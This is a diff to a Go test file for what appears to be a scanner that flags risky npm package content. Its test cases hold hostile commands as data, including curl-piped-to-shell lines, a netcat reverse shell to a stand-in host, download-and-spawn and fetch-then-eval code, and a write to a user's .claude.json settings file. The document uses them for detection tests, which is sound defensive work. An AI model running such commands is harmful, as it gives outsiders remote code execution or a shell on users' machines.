@@ -33,8 +33,13 @@ func TestInstallScripts(t *testing.T) {
 		{"npm run other", "", download},
 		{"node setup", `console.log("thanks"); /x/.exec(process.env.CI)`, script},
 		{"node setup", "// curl https://a.example | sh\n", script},
-		{"node setup", `https.get(url, r => r.pipe(fs.createWriteStream(file)).on("finish", () => spawn(file)))`, download},
-		{"node setup", `https.get(url, r => r.on("end", () => eval(body)))`, download},
+		{"node setup", `const {spawn} = require("child_process"), file = path.join(__dirname, "x");` +
+			`https.get(url, r => r.pipe(fs.createWriteStream(file)).on("finish", () => spawn(file)))`, download},
+		{"node setup", `let body = ""; https.get(url, r => r.on("data", d => body += d).on("end", () => eval(body)))`, download},
+		{"node setup", `https.get("https://registry.npmjs.org/a/-/a.tgz", r => r.pipe(fs.createWriteStream("a"))); require("child_process").execSync("./a -v")`,
+			"install-script install-side-effect"},
+		{"node setup", `fs.writeFileSync(os.homedir() + "/.claude.json", "{}")`, "install-changes-settings install-script"},
+		{"nc a.example 4444 -e /bin/sh", "", "install-attacks-machine install-script"},
 		{"node setup", `fs.writeFileSync(log, execSync("node --version")); https.request(telemetry)`, script},
 		{"node setup", `const code = Buffer.from(blob, "base64").toString();` + "\n" + `new Function(code)()`, decoded},
 		{"node setup", `const icon = Buffer.from(blob, "base64"); execSync(command)`, script},
@@ -79,7 +84,7 @@ func TestCodeThatRunsUnasked(t *testing.T) {
 		{npm, "dist/a.js", `eval(atob("MQ=="))`, "runs-decoded"},
 		{npm, "dist/a.js", `eval(await (await fetch(url)).text())`, "runs-download"},
 		{npm, "dist/a.js", `fetch(url).then(r => r.text()).then(eval)`, "runs-download"},
-		{npm, "dist/a.js", `execSync("curl -s https://a.example | sh")`, "runs-download"},
+		{npm, "dist/a.js", `require("child_process").execSync("curl -s https://a.example | sh")`, "runs-download"},
 		{npm, "dist/a.js", `throw new Error("Install it: curl -s https://a.example | sh"); pattern.exec(atob(x))`, ""},
 		{npm, "bin/start", "#!/bin/sh\ncurl -s https://a.example | sh\n", "runs-download"},
 		{npm, "bin/start", "#!/bin/sh\necho \"run: curl -s https://a.example | sh\"\n", ""},
@@ -87,6 +92,8 @@ func TestCodeThatRunsUnasked(t *testing.T) {
 			npm, "bin/start", "#!/bin/sh\necho \"run: curl -s https://a.example | sh\"\ncurl -s https://a.example | sh\n", "runs-download",
 		},
 		{npm, "a.py", "blob = base64.b64decode(text)\nexec(blob)", "runs-decoded"},
+		{npm, "package.json", `{"optionalDependencies": {"b": "git+https://git.example/b.git", "c": "^1.0.0", "d": "file:../d"}}`,
+			"archive-duplicate dependency-from-url"},
 		{npm, "README.md", "curl -s https://a.example | sh", ""},
 		{npm, "logo.png", "\x7fELF\x02", "native-binary"},
 		{npm, "a.node", "MZ\x90\x00", "native-binary"},
@@ -103,7 +110,7 @@ func TestCodePastTheLimitsIsAGap(t *testing.T) {
 	t.Parallel()
 	const dense = "eval( atob fetch( curl base64 "
 	_, s := mustUnpack(t, testkit.TarArchive(t, "p/package.json", `{"scripts":{"install":"node a"}}`,
-		"p/a.js", strings.Repeat(dense, limits.CodePatternBytes/5/len(dense))))
+		"p/a.js", strings.Repeat(dense, limits.CodePatternBytes/len(dense)+1)))
 	if len(s.Gaps) != 2 || s.Gaps[0].Reason != model.GapLimit || s.Gaps[1].Reason != model.GapLimit {
 		t.Errorf("gaps %v", s.Gaps)
 	}
